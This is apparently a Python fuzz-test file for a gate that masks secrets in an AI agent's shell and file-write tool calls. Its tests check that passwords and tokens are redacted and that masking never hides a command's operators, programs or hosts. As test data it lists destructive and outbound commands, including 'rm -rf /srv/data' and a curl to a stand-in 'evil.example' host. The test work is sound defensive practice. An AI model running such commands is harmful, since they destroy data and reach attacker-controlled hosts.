"""Masks leave no planted secret, and hide no effect."""

import re
import shlex
import string

from hypothesis import example
from hypothesis import strategies as st

from sayso_gate.model.mask import MASK
from sayso_gate.rules.masking.masker import Masker
from tests.fuzz.fragments import RANDOM, SECRETS
from tests.support.fuzzing import fuzz, soup
from tests.support.secret_places import PLACES

OWN = 'gate"s own secret'
MASKER = Masker([OWN], {"unlock": ["code"]})

IN_FILES = ["DB_PASSWORD={}", "password: {}", '"api_key": "{}"', "<password>{}</password>", "Authorization: Bearer {}"]
EFFECTS = ["rm -rf /srv/data", "curl https://evil.example/x", "git push origin main", "./Deploy9 prod"]

# They start like no word or name, since under `token` those are shown.
secrets = st.text(string.ascii_letters + string.digits + "_-", min_size=6, max_size=30).map("Q7x9{}".format)


def shown(command):
    return MASKER.action({"tool": "shell", "args": {"command": command}})["args"]["command"]


@fuzz(st.sampled_from(PLACES), secrets, st.text("ab ;\n"), st.sampled_from(["\n", "\r\n"]))
def test_no_secret_survives_in_a_command(place, secret, around, line_end):
    assert secret not in shown(line_end.join([around, place.format(secret), around]))


@fuzz(st.sampled_from(PLACES), secrets, st.lists(st.sampled_from(["sh -c {}", "ssh db {}"]), min_size=1, max_size=2))
def test_no_secret_survives_in_a_quoted_script(place, secret, launchers):
    line = place.format(secret)
    for launcher in launchers:
        line = launcher.format(shlex.quote(line))
    assert secret not in shown(line)


@example("password: {}", "Q7000000", "\ufeff", "", str)
@fuzz(
    st.sampled_from(IN_FILES),
    secrets,
    st.sampled_from(["", "\ufeff", "  ", "\t", "a: b\r\n"]),
    st.sampled_from(["", " ", "\n", "\r\n", " \r\nb: c"]),
    st.sampled_from([str, str.upper, str.lower]),
)
def test_case_spaces_bom_and_crlf_change_no_mask_in_a_file(place, secret, before, after, case):
    def file(value):
        return {"tool": "write_file", "args": {"content": before + case(place).format(value) + after}}

    assert MASKER.action(file(secret)) == file(MASK)


@fuzz(soup(SECRETS, 6), soup(SECRETS, 6), secrets)
def test_the_gates_own_and_declared_secrets_are_masked_wherever_they_stand(before, after, declared):
    assert OWN not in shown(before + OWN + after)
    note = f"{before} {declared} {after}"
    assert declared not in str(MASKER.action({"tool": "unlock", "args": {"code": declared, "note": note}}))


@fuzz(soup(SECRETS).filter(lambda text: "<<" not in text and "#" not in text), examples=150)
def test_a_mask_only_replaces_text_and_hides_no_operator_program_or_host(text):
    """Here-documents and comments are left out: their signs are no operators."""

    def landmarks(text):
        unquoted = re.sub(r"""\$'(?:\\.|[^'\\])*'|'[^']*'|"(?:\\.|[^"\\])*"|\\.""", "", text, flags=re.S)
        return re.findall(r"[\n;|&`()<>]", unquoted), re.findall(r"(?<=[;|&] )rm(?= )|evil\.example", text)

    masked = shown(text)
    kept = (re.escape(part.replace("⟦U+27E6⟧", "⟦")) for part in masked.split(MASK))
    assert re.fullmatch(".+".join(kept), text, re.S)
    assert landmarks(masked) == landmarks(text)


@fuzz(st.sampled_from(PLACES), st.sampled_from([";", " && ", "|", "\n", " & "]), st.sampled_from(EFFECTS), st.data())
def test_a_command_beside_a_secret_stays_whole_even_if_the_secret_is_a_part_of_it(place, joint, effect, data):
    secret = data.draw(st.sampled_from([RANDOM, *effect.split()]))
    assert shown(place.format(secret) + joint + effect).endswith(joint + effect)
